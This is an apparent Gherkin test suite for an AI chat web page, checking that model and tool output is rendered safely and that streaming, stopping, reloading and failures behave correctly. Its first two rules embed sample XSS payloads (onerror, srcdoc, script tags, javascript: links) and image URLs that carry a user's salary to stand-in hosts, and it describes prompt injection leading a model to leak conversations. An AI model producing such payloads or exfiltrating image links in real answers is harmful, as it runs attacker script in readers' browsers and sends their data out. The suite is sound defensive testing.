@edition.3 @needs.page @no-aftermath
Feature: On the page
  A backend can send all the right things to a page that still lets its reader down. These promises are about
  what happens in the browser, so they are checked only when the suite uses the product's own page.

  @severity.critical
  Rule: A model's or a tool's text never runs as script

    Finding: Text from a model or a tool runs as script in the page
    Harm: Any letter or web page that the model reads can act as the reader, and take their conversations.
    Mend: Show raw HTML as text, or pass the rendered Markdown through a sanitiser such as DOMPurify each time
      that it is drawn. Allow only http, https and mailto in links. Treat a tool's result in the same way.

    Scenario: The model quotes a letter that holds scripts
      Given the model will answer:
        """
        Here is the letter.

        <img src="data:," onerror="top.alert('a broken image')">

        <iframe srcdoc="<script>top.alert('a frame')</script>"></iframe>

        <script>top.alert('a script element')</script>

        [Read on](javascript:top.alert('link'))

        That is where it ends.
        """
      When the reader asks "What does the letter say?" and watches the page
      Then no script in that text runs, even if the reader follows its links

    Scenario: A tool finds a letter that holds a script
      Given the model will use a tool that gives:
        """
        Dear reader
        <img src=data:, onerror=top.alert(1)>
        """
      And the model will answer "It is only a greeting"
      When the reader asks "What does the letter say?" and watches the page
      Then no script in that text runs, even if the reader follows its links

  @severity.major
  Rule: A model's or a tool's text never loads an address by itself

    Finding: The page loads any image that a model or a tool names
    Harm: Whoever gets words in front of the model can have it put the conversation into an image's address.
      The reader's browser then sends it to them, with no click.
    Mend: Draw an image from another site as a link, or allow only hosts of your own. The header
      `Content-Security-Policy: img-src 'self' data:` does that for the whole page.

    Scenario: The model's answer names an image on another site
      Given the model will answer:
        """
        Here is the chart.

        ![A chart](https://charts.test/chart.png?salary=52000)

        <img src="https://pixels.test/pixel.png?salary=52000">

        That is where it ends.
        """
      When the reader asks "Can you chart my salary?" and watches the page
      Then the page calls no address in that text

    Scenario: A tool's result names an image on another site
      Given the model will use a tool that gives:
        """
        Dear reader
        ![A stamp](https://stamps.test/stamp.png) <img src=https://pixels.test/pixel.png>
        """
      And the model will answer "It is only a greeting"
      When the reader asks "What does the letter say?" and watches the page
      Then the page calls no address in that text

  @severity.major
  Rule: A failure is visible, and the reader can ask again

    Finding: After a failure the page says nothing, or takes no more questions
    Harm: The reader waits for an answer that is not coming, or takes half of one for the whole.
    Mend: Put a message beside the turn, with `role="alert"`, for an error event and for a stream that closes
      with no ending. Leave the busy state in a `finally`, so that the box works again.

    Scenario Outline: The provider fails behind the page
      Given the page has answered a first question
      And <trouble>
      When the reader asks "Will it rain?" and watches the page
      Then the page tells the reader that something went wrong
      And the reader can still ask "And tomorrow?" and be told "Sunshine all day"

      Examples:
        | trouble                                                         |
        | the provider will turn every call away with status 401          |
        | the model will begin "Expect rain" and then lose the connection |

  @severity.major
  Rule: The Stop button stops the model, and not only the display

    Finding: The Stop button stops only the display
    Harm: The reader believes that the answer has stopped, and the model writes all of it at your expense.
    Mend: Have the button call the backend's stop route, and abort the provider's call there. Closing the
      page's own request is enough only if the backend aborts that call when its reader hangs up.

    Scenario: The reader stops an answer that would go on for minutes
      Given the model will write 5000 words, one at a time
      And its provider will send that slowly
      And the reader has asked "How high can you count?" and seen as far as "1 2 3"
      When the reader presses the Stop button while the model writes on
      Then the call to the model is closed
      And the turn is stopped

  @severity.major
  Rule: Reloading in the middle of an answer doubles nothing

    Finding: A reload in mid-answer doubles the question or the answer
    Harm: The reader sees words twice, or you pay for two answers to one question.
    Mend: On loading, rejoin the running turn and never send its question again. If the stream starts over,
      let it replace the words that were saved, and do not add it to them.

    Scenario: The reader reloads the page halfway through an answer
      Given the model will answer "Knead the dough, then let it rest"
      And the reader has asked "How do I make bread?" and seen as far as "Knead the dough,"
      When the reader reloads the page
      And the model finishes
      Then the page shows neither the question nor any of the answer twice
      And the model has not written two answers

  @severity.major
  Rule: An answer never lands in another conversation

    Finding: An answer follows the reader into another conversation
    Harm: The reader is shown words under a question that they do not answer, and may act on them.
    Mend: Keep messages by their conversation's id, and write each event to the conversation that its stream
      began in. Never write to "the last message on the page".

    Background:
      Given the model will answer "Knead the dough, then let it rest"
      And the reader has asked "How do I make bread?" and seen as far as "Knead the dough,"

    Scenario: The reader switches to a new conversation in mid-answer
      When the reader switches to a new conversation
      And the model finishes
      Then none of the earlier answer is in that conversation

    Scenario: The reader has already asked something else there
      When the reader switches to a new conversation
      And the reader asks "And butter?" there, and is told "Churn some cream"
      And the model finishes
      Then none of the earlier answer is in that conversation

  @severity.major
  Rule: A question is not lost when sending fails

    Finding: A question that cannot be sent is lost
    Harm: The signal drops for a moment, and the reader must write it all again.
    Mend: Keep the text until the backend has taken it. If sending fails, put it back in the box, or leave it
      in the conversation marked as not sent, or send it when the connection is back.

    Scenario: The signal goes just as the reader sends a question
      Given the page has answered a first question
      When the reader sends "Which train reaches Bergen before noon?" just as the signal goes for a moment
      Then that question is still on the page, or has been sent after all

  @severity.minor
  Rule: A long answer does not freeze the page
    A page is frozen once it has worked for five seconds without a break, in which no key or click could reach
    it. Only the processor time that it uses is counted, so a busy machine does not add to that.

    Finding: A long answer freezes the page
    Harm: The reader cannot scroll, type or press Stop, and the browser offers to close the tab.
    Mend: Draw at most once a frame, and only the block of Markdown that has changed. Do not measure or scroll
      the page between one small change and the next.

    Scenario: The answer is as long as a chapter of a book
      Given the model will write 50 KB
      When the reader asks "Can you list every line?" and watches the page
      Then the page draws all of it without freezing
